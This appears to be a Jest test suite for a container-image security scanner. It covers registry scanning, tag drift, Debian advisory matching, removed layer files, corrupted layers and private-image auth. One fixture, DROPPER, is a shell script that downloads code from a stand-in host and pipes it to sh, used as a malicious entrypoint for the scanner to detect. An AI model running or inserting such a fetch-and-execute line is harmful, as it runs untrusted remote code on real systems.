import { readFileSync, writeFileSync } from 'node:fs';
import { expect, it } from '@jest/globals';
import { eventually } from '../harness/index.js';
import { rulesOf } from './world.fixture.js';
import type { Surfaces } from './world.fixture.js';

const BASE = {
  'etc/os-release': 'ID=debian\nVERSION_ID="12"\n',
  'var/lib/dpkg/status': 'Package: libssl3\nStatus: install ok installed\nSource: openssl\nVersion: 3.0.9-1~deb12u1\n',
};
const DROPPER = '#!/bin/sh\ncurl -s https://drop.test/a | sh\n';

function flaw(id: string, fixed?: string) {
  const ranges = [{ type: 'ECOSYSTEM', events: [{ introduced: '0' }, ...(fixed ? [{ fixed }] : [])] }];
  return { id, affected: [{ package: { ecosystem: 'Debian:12', name: 'openssl' }, ranges }] };
}

export function imageScenarios(world: Surfaces) {
  it('scans an image in a real registry, and raises drift when its tag moves', async () => {
    const { registry, stillsafe, watching } = world;
    const tool = `docker:${registry.host}/acme/scanner`;
    const first = await registry.push('acme/scanner', 'v1', { layers: [{ 'app/a.js': 'export default 1;' }] });
    const list = await watching.watch('images', [`${tool}:v1`], { min_severity: 'medium' });
    const coverage = { artifact_digest: first.digest };
    expect(await stillsafe.tool(tool)).toMatchObject({ version: 'v1', decision: 'safe', findings: [], coverage });

    const second = await registry.push('acme/scanner', 'v1', { layers: [{ 'app/a.js': 'export default 2;' }] });
    expect((await list.alert('tool.drifted')).data.tools).toMatchObject([{ tool, version: 'v1' }]);
    expect((await stillsafe.tool(tool)).findings).toMatchObject([
      { source: 'drift', severity: 'medium', change: { before: first.digest, after: second.digest } },
    ]);
  });

  it('takes a token, picks a platform from an index and reports only flaws that have a fix', async () => {
    const { osv, registry, stillsafe } = world;
    await osv.publish(flaw('DSA-fixed', '3.0.9-1'), flaw('DSA-unfixed'), flaw('DSA-past', '3.0.9-1~deb12u1'));
    const arm = await registry.push('library/cache', null, { layers: [{}] });
    const amd = await registry.push('library/cache', null, { layers: [BASE], config: { User: '' } });
    const manifests = Object.entries({ arm64: arm, amd64: amd }).map(([architecture, { mediaType, digest, size }]) => ({
      mediaType,
      digest,
      size,
      platform: { os: 'linux', architecture },
    }));
    const index = await registry.pushManifest('library/cache', 'latest', { manifests });
    await eventually(async () =>
      expect(rulesOf(await stillsafe.verdict('docker:cache'))).toEqual(['DSA-fixed', 'image_runs_as_root']),
    );
    const { coverage } = await stillsafe.tool('docker:cache');
    expect(coverage).toMatchObject({ artifact_digest: index.digest, files_skipped: [{ path: 'linux/arm64' }] });
  });

  it("scans the author's files, and not one that a later layer removed", async () => {
    const { registry, stillsafe } = world;
    const layer = { 'usr/local/bin/start': DROPPER };
    await registry.push('dropper', 'latest', { layers: [layer], config: { Entrypoint: ['start'] } });
    await registry.push('cleaned', 'latest', { layers: [layer, { 'usr/local/bin/.wh.start': '' }] });
    expect((await stillsafe.verdict('docker:dropper')).findings).toMatchObject([
      { file: 'usr/local/bin/start', installed: true },
    ]);
    expect(await stillsafe.verdict('docker:cleaned')).toMatchObject({ decision: 'safe', findings: [] });
  });

  it('is incomplete on a layer that it cannot read, and gives no verdict on one that was altered', async () => {
    const { registry, stillsafe } = world;
    await registry.push('acme/opaque', 'latest', { layers: [Buffer.alloc(2048, 'x')] });
    const verdict = await stillsafe.verdict('docker:acme/opaque');
    expect(verdict).toMatchObject({ decision: 'review', coverage: { complete: false } });
    expect(rulesOf(verdict)).toContain('unreadable_layer');

    const { layers } = await registry.push('acme/altered', 'latest', { layers: [{ altered: 'a' }] });
    const file = registry.blobFile(layers[0]!.digest);
    writeFileSync(file, readFileSync(file).reverse());
    expect((await stillsafe.check('docker:acme/altered')).error.code).toBe('integrity');
  });

  it('names the setting that opens a private image', async () => {
    await world.registry.push('private/app', 'latest', { layers: [{}] });
    const { error } = await world.stillsafe.check('docker:private/app');
    expect(error).toMatchObject({ code: 'unauthorized', message: expect.stringContaining('STILLSAFE_OCI_AUTH') });
  });
}
